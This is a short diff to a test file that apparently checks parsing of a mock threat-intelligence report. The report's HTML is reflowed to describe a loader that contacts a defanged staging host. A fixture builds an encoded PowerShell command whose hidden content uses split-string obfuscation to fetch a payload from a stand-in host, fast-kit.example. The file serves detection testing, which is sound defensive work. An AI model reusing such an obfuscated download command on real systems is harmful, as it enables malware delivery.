@@ -5,8 +5,11 @@ import { button, expect, exported, region, test } from './support/fixtures';
 const [ONE, OTHER] = ['a1', 'b2'].map((pair) => pair.repeat(16));
 const ENCODED = Buffer.from(`iwr ('ht'+'tp://fast-'+'kit.example/a'); Unzip H4sI${'Ab1c'.repeat(9)}`, 'utf16le');
 const REPORT = `<nav><a href="https://vendor.example/a">Blog</a> <a href="https://vendor.example/b">Labs</a></nav>
-<p>The loader arrives in an archive, runs setup.py, and then
-  asks <b>gate[.]kit[.]example</b> for the next stage. It is packed as
+<p>The loader arrives in an archive, runs setup.py, and
+  then asks
+  <b>gate[.]kit[.]example</b>
+  <i>for</i>
+<i>the next stage</i>. It is packed as
   <a href="https://packer.example/docs">https://packer.example/docs</a> describes.</p>
 <p>A copy is kept at hxxps://cdn[.]example/…/a.exe for some weeks after that.</p>
 <pre>powershell -enc ${ENCODED.toString('base64')}</pre>
